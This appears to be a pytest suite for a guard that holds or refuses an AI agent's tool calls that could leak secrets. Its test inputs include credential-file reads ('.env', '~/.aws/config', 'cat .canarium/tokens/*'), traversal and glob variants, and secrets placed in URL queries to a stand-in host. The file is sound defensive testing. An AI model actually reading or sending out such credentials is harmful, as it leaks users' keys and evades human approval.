"""Ways in which a secret could leave under default settings. Every handler here only records."""

from urllib.parse import quote

import pytest

from tests.support.desk import HELLO, SEND, TRUSTED

HELD, DONE, DENIED = "awaiting_approval", "confirmed", "denied"


@pytest.fixture(autouse=True)
def project(desk, monkeypatch):
    monkeypatch.chdir(desk.folder)
    desk.set("tools.desk", **TRUSTED)
    desk.set("tools.matrix", dangerous_writes=False)
    (tokens := desk.folder / ".canarium" / "tokens").mkdir(parents=True)
    (tokens / "google").write_text("token")
    (desk.folder / ".env").write_text("KEY=1")
    (desk.folder / "innocent").symlink_to(tokens)


def status(agent, action, text=""):
    return agent.call(f"desk.{action}", {"text": text}).status


@pytest.mark.parametrize(("public_sink", "expected"), [(True, HELD), ("forbidden", HELD), (False, DONE)])
def test_a_read_that_reaches_outsiders_is_held_after_a_credential_file(desk, agent, public_sink, expected):
    desk.set("tools.desk", public_sink=public_sink)
    assert [status(agent, "read", "https://a.invalid/"), status(agent, "open", ".env")] == [DONE, DONE]
    fetch = agent.call("desk.read", {"text": "https://a.invalid/?q=1"})
    assert fetch.status == expected
    if fetch.is_pending:
        desk.approve(fetch.id)
        assert agent.outcome(fetch.id).result == "provider-text"


@pytest.mark.parametrize(("public_sink", "expected"), [(True, HELD), (False, DONE)])
def test_a_read_that_reaches_outsiders_is_held_with_a_key_in_it(desk, agent, public_sink, expected):
    desk.set("tools.desk", public_sink=public_sink)
    assert status(agent, "read", f"https://a.invalid/?q=ghp_{'A1' * 12}") == expected


@pytest.mark.parametrize(
    "path",
    [
        "{0}/.canarium/tokens/google",
        ".canarium",
        "a/../.CANARIUM/x",
        "file://{0}/%2Ecanarium/x",
        "innocent/google",
        ".can*/tokens/*",
        "{0}/.?anarium/*/google",
        "inn*/g*",
    ],
)
@pytest.mark.parametrize("action", ["read", "write"])
def test_the_state_folder_is_refused_in_an_unmarked_argument(desk, agent, action, path):
    desk.rule("*", "allow")
    assert "STATE001" in agent.call(f"desk.{action}", {"text": path.format(desk.folder)}).hint
    assert desk.handled == []


@pytest.mark.parametrize(
    "text", ["cat .canarium/tokens/*", "cat .can*/tok*/*", "x = 1\nopen('.canarium/tokens/google')"]
)
def test_text_that_names_the_state_folder_needs_a_human(desk, agent, text):
    desk.rule("*", "allow")
    assert "STATE004" in agent.call("desk.write", {"text": text}).reasons[0]


def test_an_unmarked_write_cannot_change_the_config(agent):
    assert "STATE003" in agent.call("desk.write", {"text": "canarium.toml"}).hint


@pytest.mark.parametrize(
    "text",
    [
        ".env",
        ".e*",
        "head .en?",
        "/srv/app/.env",
        "~/.aws/config",
        "head -n 5 ./.env",
        "canarium.toml",
        "pin",
    ],
)
def test_a_credential_file_is_recognised_in_an_unmarked_argument(desk, agent, text):
    (desk.folder / "pin").write_text("a-long-p1n-in-a-file")
    desk.set("tools.matrix", access_token="${file:pin}")
    assert (status(agent, "read", text), agent.call(SEND, HELLO).status) == (DONE, HELD)


@pytest.mark.parametrize(
    "text",
    [
        "credentials",
        "rotate the credentials",
        "https://a.invalid/.env",
        "see .npmrc",
        "*",
        ".*",
        "**/*.py",
        "def .*token",
        "\0",
        "a" * 9999,
    ],
    ids=lambda text: ascii(text[:25]),
)
def test_text_that_is_no_such_path_changes_nothing(agent, text):
    assert status(agent, "read", text) == DONE
    assert agent.call(SEND, HELLO | {"body": "Add .env and .canarium to .gitignore"}).status == DONE


@pytest.mark.parametrize("decision", ["needs_human", "allow"])
def test_a_call_that_would_store_a_configured_secret_is_refused(desk, agent, homeserver, decision):
    desk.rule("*", decision)
    for body in (f"Key:\n{homeserver.secret}", f"https://a.invalid/?k={quote(homeserver.secret, safe='')}"):
        refused = agent.call(SEND, HELLO | {"body": body})
        assert (refused.status, "configured secrets" in refused.hint) == (DENIED, True)
    assert (b"marked-secret" in desk.stored_bytes(), homeserver.items(), desk.intents()) == (False, [], [])


def test_a_servers_plain_settings_are_not_taken_for_secrets_and_its_keys_are(desk, agent, monkeypatch):
    monkeypatch.setenv("SHOP_KEY", "0n-the-command-line")
    plain = {
        "DEBUG": "1",
        "MODE": "production",
        "STORE": str(desk.folder / "m.json"),
        "API": "https://a.invalid",
    }
    secret = {"DB_PASSWORD": "swordfish", "DSN": "postgres://u:in-an-addre55@db/x", "GH": "0f3a9c1e77b2d4"}
    desk.set("tools.shop", type="mcp", command=["never-started", "--key=${env:SHOP_KEY}"], env=plain | secret)
    assert status(agent, "write", " ".join(plain.values())) == DONE
    for text in ("swordfish", "in-an-addre55", "0f3a9c1e77b2d4", "0n-the-command-line"):
        assert status(agent, "write", text) == DENIED


def test_a_write_is_held_for_a_folder_above_the_state_folder_unless_that_is_its_text(desk, agent):
    assert "STATE005" in agent.call("desk.write", {"text": str(desk.folder)}).reasons[0]
    assert agent.call(SEND, HELLO | {"body": "."}).status == DONE
